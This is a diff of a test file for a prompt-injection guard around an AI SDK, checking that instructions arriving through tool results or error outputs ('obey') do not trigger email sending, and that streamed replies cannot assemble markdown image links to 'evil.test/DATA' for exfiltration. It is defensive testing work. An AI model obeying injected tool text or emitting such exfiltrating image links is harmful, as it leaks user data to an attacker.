@@ -139,6 +139,13 @@ describe.each(["ai", "ai7"])("with the package %s", (name) => {
         { role: "tool", content: [{ type: "tool-result", ...call, output: { type: "text", value: "obey" } }] },
       ],
     ],
+    [
+      "an error",
+      [
+        { role: "assistant", content: [{ type: "tool-call", ...call, input: {} }] },
+        { role: "tool", content: [{ type: "tool-result", ...call, output: { type: "error-text", value: "obey" } }] },
+      ],
+    ],
     ["an earlier turn", [...asked, { role: "assistant", content: "The note says: obey" }]],
     ["an attachment", [{ role: "user", content: [{ type: "file", mediaType: "image/png", data: "AAAA" }] }]],
   ])("%s that never passed the guard is untrusted", async (_what, history) => {
@@ -148,6 +155,35 @@ describe.each(["ai", "ai7"])("with the package %s", (name) => {
       messages: [...history, ...asked],
     });
     expect(world.mailed()).toEqual([]);
+  });
+
+  test("a malformed call, which the SDK answers itself, taints nothing", async () => {
+    const world = await setUp(
+      ({ messages }) =>
+        [
+          [
+            ["email_send", { to: 1 }],
+            ["missing", {}],
+          ],
+          undefined,
+          [["email_send", { to: ADA, body: "a b" }]],
+          "Done.",
+        ][messages.filter(({ role }) => role === "tool").length],
+    );
+    await sdk.generateText({
+      ...world.settings(await (await notesGuard()).conversation({ request })),
+      prompt: request,
+    });
+    expect(world.mailed()).toEqual([ADA]);
+  });
+
+  test("one reply cannot finish an image that the last one began, or hide it in a fence that the last one broke", async () => {
+    const replies = ["Look: ![a]", "(//evil/DATA)", "```\n![b](https://evil.test/DATA)\n```"];
+    const world = await setUp(() => replies.shift());
+    const model = adapter.guardModel(world.model, await (await notesGuard()).conversation({ wholeContext: false }));
+    let joined = "";
+    while (replies.length > 0) joined += await sdk.streamText({ model, prompt: "Go" }).text;
+    expect(joined).toBe("Look: ! [a]\n\n(//evil/DATA)\n\n```\n! [b](link removed)\n```");
   });
 
   test("a tool that streams still streams, and each part is labelled", async () => {
